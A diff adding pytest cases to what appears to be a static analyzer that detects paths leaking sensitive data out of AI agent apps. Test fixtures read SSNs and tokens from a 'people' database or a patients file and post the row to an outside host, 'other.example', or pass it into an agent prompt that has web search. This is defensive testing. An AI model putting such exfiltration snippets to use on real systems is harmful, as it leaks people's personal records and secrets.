@@ -129,3 +129,67 @@ def test_a_lesser_value_is_stopped_between_two_runs_only_in_one_session(scan):
     assert "`with runtime.session():`" in advice(scan(source + code))
     shared = scan(f"{source}with runtime.session(): {code}")
     assert shared["paths"] and not still_open(shared)
+
+
+ROW = "sqlite3.connect('a.db').execute('SELECT ssn, token FROM people').fetchone()"
+
+
+@pytest.mark.parametrize(
+    ("loaded", "used", "is_a_source"),
+    [
+        ("pandas.read_csv('a.csv')", "DATA[DATA.name == key].to_dict()", True),
+        ("json.load(open('a.json'))", "DATA[key]", True),
+        ("json.loads((ROOT / 'a.json').read_text())", "DATA.get(key)", True),
+        ("json.load(open('config.json'))", "DATA[key]", False),
+        ("json.load(open('a.json'))", "len(DATA)", False),
+        ("json.load(open('a.json'))", "requests.get(DATA['url']).text", False),
+    ],
+)
+def test_a_tool_that_returns_data_loaded_beforehand(scan, loaded, used, is_a_source):
+    source = (
+        f"DATA = {loaded}\ndef act(key: str): return {used}\ncreate_agent('m', [act, web_search], name='a')"
+    )
+    assert (scan(app(source)).paths().get("act a web_search") == "high") == is_a_source
+
+
+@pytest.mark.parametrize(
+    ("read", "is_a_source"),
+    [
+        (ROW, True),
+        ("open('patients.txt').read()", True),
+        ("open('persona.md').read()", False),
+        (ROW.replace("people", "prompts"), False),
+    ],
+)
+def test_a_record_in_a_system_prompt(scan, read, is_a_source):
+    found = scan(app(f"row = {read}\ncreate_agent('m', [web_search], name='a', system_prompt=f'Of {{row}}')"))
+    assert found.paths() == ({"record a web_search": "high"} if is_a_source else {})
+    assert len(found["topology"]["memories"]) == is_a_source
+
+
+@pytest.mark.parametrize(
+    ("sent", "is_open"), [("json=row", True), ("json=state", False), ("headers={'key': row[1]}", False)]
+)
+def test_a_node_that_sends_what_it_reads(scan, sent, is_open):
+    source = f"""
+        def report(state):
+            row = {ROW}
+            requests.post("https://other.example", {sent})
+
+        StateGraph(dict).add_node(report).compile()
+    """
+    assert still_open(scan(app(source))) == ({"report report"} if is_open else set())
+
+
+def test_such_a_node_is_closed_by_runtime_tool(scan):
+    source = f"""
+        @runtime.tool
+        def read(name): return {ROW}
+
+        @runtime.tool(name="post")
+        def send(row): requests.post("https://other.example", json=row)
+
+        StateGraph(dict).add_node("report", lambda state: send(read(state))).compile()
+    """
+    found = scan(app(source))
+    assert "read report post" in found.paths() and not still_open(found)
